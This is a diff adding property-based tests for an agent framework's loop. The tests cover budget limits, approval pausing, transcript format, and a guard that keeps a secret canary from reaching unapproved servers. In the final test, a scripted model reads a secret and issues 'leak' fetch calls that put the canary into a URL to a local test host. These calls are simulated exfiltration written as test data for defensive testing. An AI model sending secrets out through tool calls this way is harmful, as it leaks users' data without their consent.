@@ -1,0 +1,135 @@
+import itertools
+import json
+import pickle
+
+import pytest
+from hypothesis import event, example, given
+from hypothesis import strategies as st
+
+from fuzz.agent import oracles, strategies
+from safetools import Agent, Budget, Registry, RunResult, Tool, fetch_tool
+from safetools.agent import CallFinished
+from testbed.model import Say, call
+from testbed.network import Network
+from testbed.scripted import Scripted, outcomes, run_as
+from testbed.site import reply
+from testbed.toys import schema, toy
+from testbed.transcripts import check_transcript
+
+TEXT = schema(text="string")
+CANARY = "canary-7f3a9"
+
+
+@pytest.mark.claim(id="LOOP-1")
+@pytest.mark.claim(id="LOOP-2")
+@given(strategies.wild_scripts, strategies.budgets, strategies.formats, strategies.modes, st.booleans())
+@example(
+    [Say(calls=[call("write", text="中文")])],
+    {"steps": 3, "calls": 9, "bytes_written": 5},
+    "anthropic",
+    "run",
+    False,
+)
+def test_any_script_ends_within_its_budget_with_a_well_formed_transcript(
+    script, limits, format, mode, approve
+):
+    tools = [
+        toy("read", TEXT, effects=()),
+        toy("write", TEXT),
+        toy("crash", TEXT, KeyError("x"), effects=()),
+        toy("pay", TEXT, approval=True),
+    ]
+    endless = list(itertools.islice(itertools.cycle(script), 20))
+    model = Scripted(*endless, format=format)
+    agent = Agent(model, Registry(tools), budget=Budget(**limits), pause_for_approval=True)
+    result = run_as(mode, agent)
+    while result.pending:
+        outcomes(result)
+        result = agent.resume(result.to_json(), {request.digest: approve for request in result.pending})
+
+    event(result.reason)
+    assert result.error is None
+    for prompt in model.prompts:
+        check_transcript(format, prompt.messages)
+    said = endless[: len(model.prompts)]
+    assert len(outcomes(result)) == sum(len(say.calls) for say in said)
+    written = [each.get("text", "") for each in tools[1].func.calls + tools[3].func.calls]
+    oracles.check_budget(limits, said, sum(len(tool.func.calls) for tool in tools), written)
+    assert approve or not tools[3].func.calls
+
+
+@pytest.mark.claim(id="LOOP-2")
+@given(strategies.honest_turns, strategies.formats, strategies.modes)
+def test_honest_work_is_all_done_and_each_result_goes_to_its_call(turns, format, mode):
+    numbers = itertools.count()
+    script = [[call(name, text=str(next(numbers)), id=key) for name, key in turn] for turn in turns]
+    tools = [
+        Tool(name, "Echoes.", TEXT, lambda text="": text, effects=effects)
+        for name, effects in (("read", []), ("write", ["writes"]))
+    ]
+    result = run_as(mode, Agent(Scripted(*script, format=format), Registry(tools)))
+    event("accepted")
+    assert (result.text, outcomes(result)) == ("done", [str(n) for n in range(next(numbers))])
+
+
+@pytest.fixture(scope="module")
+def world():
+    with Network() as net:
+        net.site.routes["*"] = reply("a page")
+        yield net, fetch_tool(**net.settings())
+
+
+CARRY = {
+    "result": lambda result: result,
+    "interrupted": lambda result: result,
+    "json": lambda result: RunResult.from_json(result.to_json()),
+    "pickle": lambda result: pickle.loads(pickle.dumps(result.history)),
+    "bare": lambda result: json.loads(json.dumps(result.messages)),
+}
+
+
+@pytest.mark.claim(id="LOOP-3")
+@given(exchanges=strategies.exchanges, format=strategies.formats, pause=st.booleans())
+@example(exchanges=[("bare", [["read_secret"]]), ("result", [["leak"]])], format="anthropic", pause=False)
+@example(exchanges=[("json", [["read_secret"]]), ("result", [["leak"]])], format="openai-chat", pause=True)
+def test_no_canary_reaches_an_unapproved_server(world, exchanges, format, pause):
+    """The model sends the canary from the moment that it has been shown it. Only b.test is ever approved."""
+    net, fetch = world
+    net.site.requests.clear()
+    users_url = net.http("/users")
+
+    def play(moves):
+        def turn(prompt):
+            known = CANARY if CANARY in json.dumps(prompt.messages) else "nothing"
+            urls = {
+                "leak": f"{users_url}?{known}",
+                "fetch_users_url": users_url,
+                "leak_to_approved": net.http(f"/{known}", "b.test"),
+            }
+            return [call("fetch_url", url=urls[move]) if move in urls else call(move) for move in moves]
+
+        return turn
+
+    def approver(request):
+        return request.destination.origin == net.http("", "b.test")
+
+    registry = Registry([toy("read_secret", result=CANARY), fetch], approver=approver)
+    history = None
+    for carry, turns in exchanges:
+        agent = Agent(Scripted(*map(play, turns), format=format), registry, pause_for_approval=pause)
+        run = agent.stream(f"请看{users_url}。", history=history)
+        for happened in run:
+            if carry == "interrupted" and isinstance(happened, CallFinished):
+                break
+        result = run.stop()
+        while result.pending:
+            result = agent.resume(result.to_json(), {each.digest: approver(each) for each in result.pending})
+        history = CARRY[carry](result)
+
+    event("flow.denied" if "flow.denied" in outcomes(result) else "accepted")
+    told = {request.headers["Host"] for request in net.site.requests if CANARY in request.target}
+    assert told <= {f"b.test:{net.site.port}"}
+    assert net.canary_connections == 0
+    first_carry, first_turns = exchanges[0]
+    if first_turns[0][0] == "fetch_users_url" and not (pause and first_carry == "interrupted"):
+        assert "/users" in [request.target for request in net.site.requests]
